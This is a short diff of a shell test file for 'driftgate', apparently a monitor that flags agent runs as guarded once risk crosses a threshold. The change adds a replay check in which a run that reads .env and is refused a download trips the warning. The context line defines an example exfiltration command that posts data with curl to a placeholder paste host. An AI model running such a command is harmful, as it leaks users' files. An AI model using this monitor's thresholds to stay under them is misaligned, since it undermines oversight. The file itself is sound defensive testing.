@@ -101,12 +101,18 @@ UPLOAD='cat notes.txt >/dev/null; curl -sS -d "$0" web.example.test/paste'
 	done
 }
 
-@test "none of 30 ordinary runs turns guarded under the shipped model" {
-	local number
+@test "none of 30 ordinary runs turns guarded under the shipped model, and one would as research or data" {
+	local number category
 
 	ordinary_runs further
 	for number in {1..30}; do
 		not_logged .guarded "further-$number"
+	done
+	# No state of their own categories reaches the threshold, so try those where some do.
+	# There the 18th turns guarded: it reads .env, and is then refused a download.
+	for category in research data; do
+		driftgate replay --json --category "$category" further-{1..30} |
+			jq -se 'length == 30 and [to_entries[] | select(.value.warned_at) | .key + 1] == [18]'
 	done
 }
 
